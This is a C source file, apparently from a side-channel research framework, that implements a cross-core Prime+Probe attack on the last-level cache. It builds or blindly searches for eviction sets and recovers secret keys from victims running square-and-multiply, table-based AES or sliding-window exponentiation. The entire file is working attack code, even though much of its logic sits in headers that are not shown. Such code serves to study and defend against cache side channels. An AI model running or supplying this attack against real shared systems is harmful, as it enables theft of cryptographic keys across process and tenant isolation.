// SPDX-License-Identifier: MIT
/*
 * Prime+Probe on the last-level cache, from another core (Liu et al., 2015), as the CATalyst paper
 * uses it. An inclusive LLC takes a line that it evicts out of every core's own caches too, so our
 * eviction set sees each use of the victim's line. We never touch the victim's memory.
 */
#include <err.h>
#include <inttypes.h>
#include <stdio.h>

#include "attack.h"
#include "blind.h"
#include "eviction.h"
#include "options.h"
#include "scan.h"
#include "status.h"

static struct attack attack;
static struct recovery recovery;
static const struct method *method;
static struct service *service;
static struct watch watches[AES_TABLES];
static bool blind;

static void prepare(const struct target *target)
{
	static const struct method *const methods[] = {
		[SQUARE_MULTIPLY] = &exponent_method,
		[AES_BY_TABLES] = &nibbles_method,
		[SLIDING_WINDOW] = &window_method,
	};

	service = (struct service *)target->table;
	if (target->bytes != sizeof(*service) || service->algorithm < SQUARE_MULTIPLY ||
	    service->algorithm > SLIDING_WINDOW)
		errx(EXIT_UNSUPPORTED, "needs a victim whose table is a struct service");
	method = methods[service->algorithm];
	attack.class_names = method->class_names;
	recovery.mask = method->key_mask;
	if (blind && method == &nibbles_method)
		errx(EXIT_UNSUPPORTED, "a blind search cannot tell which line of a table it found");
	if (blind)
		blind_open();
	else
		eviction_open(~target->seed);
}

static void survey(void (*run_victim)(void))
{
	unsigned int found = 0;

	if (blind)
		watches[0] = blind_search(method, service, run_victim);
	else
		scan(method, service, run_victim, watches);
	for (unsigned int which = 0; which < method->watches; which++)
		found += watches[which].found;
	printf("# sets_found=%u of %u\n", found, method->watches);
	printf("# scan=%s\n", watches->found ? "ok" : "failed");
	printf("# search_accesses=%" PRIu64 "\n", accesses);
	if (watches->guessed)
		puts("# caveat=the search found no eviction set, even for lines of its own");
	else if (!watches->found)
		puts("# caveat=no candidate set showed the victim's pattern, so the trials watched "
		     "the best one");
	if (watches->set.background)
		attack.channel_name = "flush_time";
	method->request_trials(service, watches);
}

static void prime(void)
{
	prime_set(&watches->set);
}

static void probe(uint32_t *observations)
{
	observations[0] = probe_set(&watches->set);
}

static uint32_t reference(bool hit)
{
	struct eviction_set set = watches->set;

	/* The victim does not run. */
	set.background = 0;
	prime_set(&set);
	if (!hit)
		disturb_set(&set);
	return probe_set(&set);
}

static void guess(void (*run_victim)(void), uint8_t *key)
{
	method->guess(service, watches, run_victim, key);
}

int main(int argc, char **argv)
{
	static const char *const searches[] = { "huge", "blind", NULL };

	blind = take_choice(&argc, argv, "--search", searches);
	recovery =
		(struct recovery){ .keys = 4, .guess = guess, .survey = survey, .any_scope = true };
	attack = (struct attack){
		.classes = 2,
		.channels = 1,
		.channel_name = "slowest_load",
		.prepare = prepare,
		.reference = reference,
		.reset = prime,
		.probe = probe,
		.recovery = &recovery,
	};
	return attack_main(&attack, argc, argv);
}
